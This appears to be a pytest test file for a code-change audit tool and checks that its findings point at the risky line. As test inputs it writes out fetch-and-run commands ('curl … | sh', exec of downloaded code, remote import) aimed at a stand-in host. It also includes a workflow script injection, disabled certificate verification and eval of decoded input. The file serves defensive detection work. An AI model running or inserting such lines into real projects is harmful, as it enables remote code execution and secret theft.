"""A finding points at the line that it is about."""

import re

import pytest

from stylo_audit.content.added import Added
from stylo_audit.content.hosts import addresses
from stylo_audit.content.mark import Act
from stylo_audit.content.places import line_of
from stylo_audit.history.changes import Change
from stylo_audit.records import Excerpt, Reason, Severity
from stylo_audit.report import render
from stylo_audit.report.words import code_lines
from stylo_audit.scoring.ability import ability, placed
from tests.content.tools import acts_of, file, marks_of, risk_of
from tests.report.samples import finding, report, sha
from tests.support import BEN


@pytest.mark.parametrize(
    ("act", "code", "line"),
    [
        (Act.STARTS_PROCESS, '"""\nos.system(a)\n"""\n# os.system(a)\nos.system(a)', 5),
        (Act.STARTS_PROCESS, "import subprocess\n\nsubprocess.run(a)", 3),
        (Act.STARTS_PROCESS, "from os import (\n    path,\n    system,\n)", 3),
        (Act.READS_SECRET, 'a = os.getenv("HOME")\nb = os.environ["API_TOKEN"]', 2),
    ],
)
def test_an_ability_that_was_told_by_words_gets_its_line(act, code, line):
    changed = file("a.py", code)
    mark = next(mark for mark in marks_of(changed) if mark.act is act)
    assert line_of(mark, Added(changed, mark.role)) == line


def test_only_the_risky_line_of_a_workflow_is_marked(project):
    steps = "uses: made-up/setup@v1", "run: make", "run: curl https://a.example.invalid/x | sh"
    text = "jobs:\n  a:\n    steps:\n" + "".join(f"      - {step}\n" for step in steps)
    found = project.check(project.change(BEN, {".github/workflows/a.yml": text}))
    assert found.hunk.line < 6  # what is followed up is still the whole stretch
    shown = render(report(found), "text")
    assert ".github/workflows/a.yml:6\n" in shown
    assert re.findall(r"(?m)^ +(\d+) > ", shown) == ["6"]
    assert re.findall(r"(?m)^! +- (.*)", render(report(found), "markdown")) == [steps[-1]]
    assert re.findall(r'data-line="(\d+)" class="focus"', render(report(found), "html")) == ["6"]


SCAN = """on: push
jobs:
  gitleaks:
    steps:
      - uses: made-up/setup@0123456789abcdef0123456789abcdef01234567
      - run: gitleaks git
"""


@pytest.mark.parametrize(
    ("after", "added", "removed"),
    [
        ("on: push\njobs: {}\n", None, "- run: gitleaks git"),
        (SCAN + "        continue-on-error: true\n", "continue-on-error: true", None),
        (re.sub("made-up.*", "other/setup@main", SCAN), "other/setup@main", "made-up/setup@0123"),
    ],
)
def test_a_finding_shows_the_line_that_is_taken_away(project, after, added, removed):
    project.change(BEN, {".github/workflows/a.yml": SCAN})
    found = project.check(project.change(BEN, {".github/workflows/a.yml": after}))
    for excerpt, text in ((found.hunk, added), (found.removed, removed)):
        lines = excerpt and excerpt.text.split("\n")
        assert text in lines[max(excerpt.focus - excerpt.line, 0)] if text else not excerpt
    for format in ("text", "markdown", "json") if removed else ():
        assert removed in render(report(found), format)
    assert ("<del " in render(report(found), "html")) == bool(removed)


def test_code_is_out_of_sight_unless_it_continues_a_long_line():
    call, more = f"check({'a, ' * 70}", " " * 205 + "describe(the, last, argument))"
    assert Act.PUSHED_ASIDE not in acts_of(file("a.py", f"{call}\n{more}"))
    assert Act.PUSHED_ASIDE in acts_of(file("a.py", f"{call}\n{more}", call))
    assert Act.PUSHED_ASIDE in acts_of(file("a.py", f"check(a,\n{more}"))


def test_a_php_wrapper_is_no_host_and_hides_none():
    text = "phar://tool.phar/a zip://https://a.example.invalid/b"
    assert [host for host, *_ in addresses(text)] == ["a.example.invalid"]


def test_an_injection_is_marked_at_its_expression():
    script = "cat <<END\n          a\n          ${{ github.event.comment.body }}\n          END"
    text = f"jobs:\n  a:\n    steps:\n      - run: |\n          {script}"
    marks = marks_of(file(".github/workflows/a.yml", text))
    assert [mark.line for mark in marks if mark.act is Act.INJECTABLE] == [7]


@pytest.mark.parametrize(("sign", "is_off"), [("=", True), ("==", False), ("!=", False)])
def test_a_comparison_switches_no_check_off(sign, is_off):
    acts = acts_of(file("a.py", f"context.verify_mode {sign} ssl.CERT_NONE"))
    assert (Act.SKIPS_VERIFYING in acts) == is_off


def test_the_excerpt_has_the_flagged_line_though_another_stretch_is_added_above(project):
    old = '[package]\nname = "a"\n\n[dependencies]\nlibc = "1"\nnum = "1"\n'
    project.change(BEN, {"Cargo.toml": old})
    new = old.replace('"a"\n', '"a"\nbuild = "make.rs"\n')
    new += 'tool = { git = "https://a.example.invalid/tool" }\n'
    found = project.check(project.change(BEN, {"Cargo.toml": new}))
    assert "a.example.invalid" in found.reasons[0].text
    assert re.findall(r"(?m)^ +(\d+) > ", render(report(found), "text")) == ["8"]


@pytest.mark.parametrize("above", ["a\nb\nc\n", "a\nb\n\n", "a\n\n\n", "\n\n\n", "a\n\n", "\n"])
def test_each_line_that_is_shown_has_its_own_number(project, above):
    project.change(BEN, {"tool.sh": "#!/bin/sh\n" + above})
    text = "#!/bin/sh\n" + above + "curl https://a.example.invalid/x | sh\n"
    found = project.check(project.change(BEN, {"tool.sh": text}))
    shown, _ = code_lines(found.hunk)
    assert len(shown) > 2
    assert [x.text for x in shown] == [text.split("\n")[x.number - 1] for x in shown]


def test_of_several_ends_of_a_flow_the_plain_one_is_shown():
    code = """const step = eval
const text = atob(process.argv[2])
register(step, text)
eval(text)
"""
    (mark,) = (x for x in marks_of(file("a.js", code)) if x.act is Act.RUNS_DECODED)
    assert mark.line == 4


@pytest.mark.parametrize("named", ["a.example.invalid", "a.example.invalid.example.invalid"])
def test_a_host_that_the_file_named_before_is_said_to_be_so_and_excuses_nothing(named):
    old = f'const home = "https://{named}/"\n'
    new = old + 'fetch("https://a.example.invalid/x")\n'
    risk = risk_of(file("a.js", new, old))
    assert risk.severity is Severity.HIGH
    assert ("the file already named a.example.invalid" in risk.reasons[0]) == (len(named) < 20)


@pytest.mark.parametrize(
    ("name", "code", "is_guess"),
    [
        ("a.py", 'exec(urllib.request.urlopen("https://a.example.invalid/x").read())', False),
        ("a.js", 'import("https://a.example.invalid/x")', False),
        ("a.sh", "curl https://a.example.invalid/x | sh", False),
        ("a.py", 'eval(describe("https://a.example.invalid/x"))', True),
        ("a.py", 'requests.get("https://a.example.invalid/x")\nexec(settings.text)', True),
    ],
)
def test_a_download_that_was_not_followed_to_its_run_is_called_a_guess(name, code, is_guess):
    risk = risk_of(file(name, code))
    assert risk.severity is Severity.HIGH
    assert ("may run what it downloads" in risk.reasons[0]) == is_guess


def test_a_replaced_line_is_not_shown_without_the_line_that_replaces_it():
    hunk, old = (
        Excerpt(sha(1), "Cargo.toml", 3, text) for text in ("the_new_line", "the_old_line")
    )
    for path, is_shown in (("Cargo.toml", True), ("other.rs", False)):
        reasons = (Reason("foreign", f"the code at {path}:3 is out of place"),)
        found = finding(
            1, hunk=hunk, removed=old, reasons=reasons, signals=(), severity=Severity.HIGH
        )
        for format in ("text", "markdown"):
            assert ("the_old_line" in render(report(found), format)) == is_shown


def test_words_in_a_file_that_is_not_parsed_are_not_called_a_network_call():
    change = Change(
        files=[file("pytest.ini", "[pytest]\nignore =\n    app/http/request/a.py E501\n")]
    )
    (reason,) = ability(marks_of(*change.files))
    assert placed(reason, change).text.startswith("pytest.ini:3 has words that suggest")
